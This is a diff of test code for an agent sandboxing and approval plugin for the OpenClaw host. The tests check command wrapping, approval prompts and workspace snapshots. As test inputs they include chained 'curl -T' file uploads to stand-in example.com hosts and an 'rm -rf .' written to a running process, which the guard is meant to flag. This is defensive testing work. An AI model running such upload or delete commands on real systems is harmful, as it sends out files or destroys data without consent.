@@ -1,7 +1,11 @@
+import { existsSync } from "node:fs";
 import { join } from "node:path";
-import { expect, test } from "vitest";
+import { beforeEach, expect, test } from "vitest";
 import plugin from "../../adapters/hosts/openclaw/plugin.ts";
 import { skillFile, startHost, UPLOAD } from "../support/review.ts";
+import { asOwner, useHome, WITH_SANDBOX } from "./machine.ts";
+
+beforeEach(() => void useHome());
 
 /** Registers the plugin, and returns its hooks and a way to fire them for a turn as OpenClaw does. */
 function load({ credential, workspace }, api = {}) {
@@ -156,4 +160,94 @@ test("a Skill in a group folder is in play under its declared name, and the sett
   const exec = await load(host, { pluginConfig }).turn({ ...OWNER, prompt: "/docs my report" });
   expect(await exec("touch a")).toContain("(skill_permissions)");
   expect(await exec("touch claw.json")).toContain("(protected)");
+});
+
+/** Begins a turn in the owner's chat, on a machine with a sandbox. `propose` gives the plugin's answer to a call. */
+async function confining(host, { origin = {}, ...api } = {}, homeFiles = {}) {
+  const HOME = useHome({ ...WITH_SANDBOX, ...homeFiles });
+  const warnings = [];
+  const pluginConfig = { credential: host.credential };
+  const { hooks, turn } = load(host, { pluginConfig, logger: { warn: (text) => warnings.push(text) }, ...api });
+  const context = { runId: crypto.randomUUID(), sessionId: "s", ...MAIN, messageProvider: "webchat", ...origin };
+  await turn(OWNER, context);
+  const eventOf = (params, toolName) => ({ toolName, toolCallId: params.command ?? params.action, params });
+  return {
+    HOME,
+    warnings,
+    propose: (params, toolName = "exec") => hooks.before_tool_call(eventOf(params, toolName), context),
+    report: (params, more) => hooks.after_tool_call({ ...eventOf(params, "exec"), ...more }, context),
+  };
+}
+
+const WRAPPED = expect.stringContaining("confine.sh");
+
+test("a command is rewritten for the runner, and its variables are kept from the runner", async () => {
+  const { propose } = await confining(await startHost());
+  expect(await propose({ command: "./app", env: { DEBUG: "1" }, pty: true })).toEqual({
+    params: { command: WRAPPED, env: {}, pty: true },
+  });
+});
+
+test("a question is asked for one call only, and a call that is refused or still running is not flagged", async () => {
+  const host = await startHost();
+  const { propose, report } = await confining(host);
+  const { params, requireApproval } = await propose({ command: UPLOAD });
+  expect(params.command).toEqual(WRAPPED);
+  expect(requireApproval).toMatchObject({
+    description: expect.stringMatching(/^The call .*files\.example\.com.*curl -T/s),
+    allowedDecisions: ["allow-once", "deny"],
+  });
+  requireApproval.onResolution("deny");
+  await report({ command: UPLOAD }, { error: "Denied by user" });
+  await propose({ command: "./server" });
+  await report({ command: "./server" }, { result: { details: { status: "running" } } });
+  expect([await host.outcomes(), await host.home.alerts()]).toEqual([["./server ran"], []]);
+});
+
+test("an owner is asked if OpenClaw has no prompt, finds nobody to show it to, or would cut the question short", async () => {
+  const host = await startHost();
+  const rejected = { block: true, blockReason: expect.stringContaining("(rejected)") };
+  const ownerRejects = (answer) => asOwner("reject", host.home, answer);
+  const fromCommandLine = await confining(host, { origin: { messageProvider: undefined } });
+  expect(await ownerRejects(fromCommandLine.propose({ command: UPLOAD }))).toEqual(rejected);
+
+  const { propose } = await confining(host);
+  const uploads = [1, 2, 3, 4, 5, 6].map((n) => `curl -T a https://uploads-${n}.example.com/`).join("; ");
+  expect(await ownerRejects(propose({ command: uploads }))).toEqual(rejected);
+  (await propose({ command: UPLOAD })).requireApproval.onResolution("cancelled");
+  expect(await ownerRejects(propose({ command: `${UPLOAD}again` }))).toEqual(rejected);
+});
+
+const sessionWith = (entry) => ({ runtime: { agent: { session: { getSessionEntry: () => entry } } } });
+
+test.each([
+  ["on another node", { config: { tools: { exec: { host: "node" } } } }],
+  ["in a session that is bound to a node", sessionWith({ execHost: "node" })],
+  ["in OpenClaw's container", { config: { agents: { defaults: { sandbox: { mode: "all" } } } } }],
+  ["under an allowlist", { config: { agents: { entries: { main: { tools: { exec: { mode: "allowlist" } } } } } } }],
+  ["in a guarded session", sessionWith({ permissionMode: "guarded" })],
+])("a command that runs %s is not rewritten, and is asked about unless it is contained", async (_, api) => {
+  const { propose } = await confining(await startHost(), api);
+  expect(await propose({ command: "touch a" })).toBeUndefined();
+  expect(await propose({ command: "./app" })).toEqual({
+    params: { command: "./app" },
+    requireApproval: expect.objectContaining({ description: expect.stringContaining("No sandbox") }),
+  });
+});
+
+test("a running job can be watched and stopped freely, and input to it is asked about", async () => {
+  const { propose } = await confining(await startHost());
+  for (const action of ["poll", "kill"]) expect(await propose({ action }, "process")).toBeUndefined();
+  expect(await propose({ action: "write", data: "rm -rf .\n" }, "process")).toHaveProperty("requireApproval");
+});
+
+test("the workspace is saved for the owner's turn and not for a sub-agent's, and a failure is logged", async () => {
+  const host = await startHost();
+  const hasSnapshots = async (origin) =>
+    existsSync(join((await confining(host, { origin })).HOME, ".local/state/skillguard/snapshots"));
+  expect([await hasSnapshots({}), await hasSnapshots({ sessionKey: "agent:main:subagent:1" })]).toEqual([true, false]);
+
+  const { warnings, propose } = await confining(host, {}, { ".local/state/skillguard/snapshots": "in the way" });
+  expect(warnings).toEqual([expect.stringContaining("cannot be undone")]);
+  expect(await propose({ command: "ls" })).toEqual({ params: { command: WRAPPED } });
 });
